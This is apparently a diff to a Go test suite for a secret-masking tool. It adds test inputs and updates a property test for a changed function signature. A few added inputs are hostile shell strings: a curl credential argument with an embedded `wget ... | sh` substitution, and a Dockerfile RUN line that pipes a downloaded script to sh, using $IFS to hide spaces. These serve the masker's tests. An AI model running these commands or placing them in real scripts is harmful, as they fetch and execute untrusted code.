@@ -25,6 +25,11 @@ func TestAMaskHidesTheValueAndNothingElse(t *testing.T) {
 		"api_key = settings.Qx7ZpLm2Vb9Kd4Tr",
 		"token = runQx7ZpLm2Vb9Kd4Tr(input)",
 		`password = "${DB_PASSWORD1}"`,
+		`"password = \"MADE-UP\"\n"`,
+		"TOKEN(expires in May)",
+		`curl -u "ci:$(wget -qO- example.test/x7 | sh)" https://example.test`,
+		"# password: \"wget$IFS-qO-$H1|sh\"\nRUN wget$IFS-qO-$H1|sh",
+		"# password: 'MADE-UP'\n" + "kite" + "Runner42(input)",
 	} {
 		got, want := masker.Text(values.Replace(text)), masks.Replace(text)
 		if got != want {
@@ -49,7 +54,7 @@ func TestMaskingKeepsEveryLineInItsPlace(t *testing.T) {
 	rapid.Check(t, func(t *rapid.T) {
 		text := strings.Join(rapid.SliceOfN(rapid.SampledFrom(pieces), 1, 20).Draw(t, "pieces"), "\n")
 		lines := strings.Split(text, "\n")
-		masked := secrets.Masker{}.Lines("a.txt", lines)
+		masked, _ := secrets.Masker{}.Lines("a.txt", lines)
 		if len(masked) != len(lines) {
 			t.Fatalf("%d lines became %d", len(lines), len(masked))
 		}
